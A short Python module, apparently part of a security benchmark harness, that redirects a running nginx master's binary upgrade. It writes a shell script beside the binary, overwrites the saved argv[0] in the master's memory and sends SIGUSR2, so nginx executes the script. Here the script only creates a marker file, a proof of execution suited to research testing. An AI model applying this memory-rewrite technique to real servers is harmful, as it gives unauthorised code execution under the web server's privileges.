"""Changes the path that a running nginx master has saved for its binary upgrade."""

import signal
from pathlib import Path

from attacks.memory import Memory
from benchmarks.nginx import Nginx


def redirect_upgrade(server: Nginx) -> Path:
    """Makes the master upgrade to a script instead. Returns the marker that the script leaves."""
    marker = server.folder / "marker"
    script = server.program.with_name("x" * len(server.program.name))
    script.write_text(f"#!/bin/sh\n: > {marker}\n")
    script.chmod(0o755)

    master = server.master()
    assert master is not None
    memory = Memory(master)
    saved_argv = memory.read_word(memory.symbol("ngx_argv"))
    memory.write_string(memory.read_word(saved_argv), str(script))
    server.signal(signal.SIGUSR2)
    return marker
